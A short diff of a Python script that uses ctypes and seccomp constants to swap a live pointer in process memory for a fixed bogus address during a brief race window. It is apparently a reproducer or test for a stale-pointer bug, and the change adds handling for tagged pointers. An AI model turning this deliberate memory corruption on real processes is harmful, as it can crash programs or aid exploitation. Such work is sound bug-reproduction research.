@@ -11,7 +11,7 @@ import struct
 import sys
 import time
 
-PAGE = 0x5a5a5a5a5000
+PAGE, TAG_BITS = 0x5a5a5a5a5000, 3
 LOAD, JUMP_IF_EQUAL, RETURN, FAIL_AS_INVALID, ALLOW = 0x20, 0x15, 0x06, 0x50016, 0x7fff0000
 NO_NEW_PRIVILEGES, SET_SECCOMP, FILTER = 38, 22, 2
 
@@ -34,11 +34,11 @@ def inner_frame(frame):
 
 def spin_with_stale(holder, pointer):
     words = (ctypes.c_uint64 * 24).from_address(holder)
-    index = next(index for index in range(24) if words[index] == pointer)
-    words[index], end = PAGE, time.thread_time() + 0.05
+    index = next(index for index in range(24) if words[index] & ~TAG_BITS == pointer)
+    good, words[index], end = words[index], PAGE, time.thread_time() + 0.05
     while time.thread_time() < end:
         pass
-    words[index] = pointer
+    words[index] = good
 
 
 def stale_caller():
